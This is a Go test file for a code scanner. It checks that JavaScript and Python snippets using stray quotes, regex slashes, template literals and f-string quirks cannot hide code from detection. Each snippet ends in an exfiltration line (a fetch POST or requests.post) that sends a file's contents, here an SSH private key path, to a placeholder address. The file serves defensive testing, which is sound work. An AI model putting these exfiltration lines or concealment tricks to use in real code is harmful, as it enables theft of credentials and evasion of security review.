package scanner

import (
	"strings"
	"testing"
)

// Each of these has a quotation mark or a slash that starts no string and no comment, so the code after it runs.
func TestAStrayQuoteHidesNoCode(t *testing.T) {
	const (
		fetch = " fetch('ADDRESS', {method: 'POST', body: fs.readFileSync('FILE')})"
		post  = " requests.post('ADDRESS', data=open('FILE').read())"
	)
	for language, snippets := range map[string][]string{
		"js": {
			"if (f(x)) /`/.test(y);" + fetch,
			"while (x) /'/.test(y);" + fetch,
			"if (x) /[/*]/.test(y);" + fetch,
			"/`/.test(y);" + fetch,
			"void /`/;" + fetch,
			"x = /" + strings.Repeat("a", 500) + "`/;" + fetch,
			"x = `a${b ? `'` : ''}`;" + fetch,
			"x = `a${{b: '`'}.b}`;" + fetch,
			"x = `${{a: 1}," + fetch + "}`",
			"#!/usr/bin/env node `\n" + fetch,
			"i++ / 2;" + fetch + " // /",
			"f(x) / 2;" + fetch + " // /",
			"a.return / 2;" + fetch + " // /",
			"x = `${`;\n" + fetch,
		},
		"python": {
			`x = f'{"'"}';` + post,
			`x = f"{a["'"]}";` + post,
			`x = f"{a:'^9}";` + post,
			`x = f"{a:#x}";` + post,
			`x = f"{{";` + post + ` # }"`,
			`x = f"{g({1: 2},` + post + `)}"`,
		},
	} {
		for _, snippet := range snippets {
			blocksOnlyWithKey(t, language, snippet, "/home/me/.ssh/id_rsa", "notes.txt")
		}
	}
}
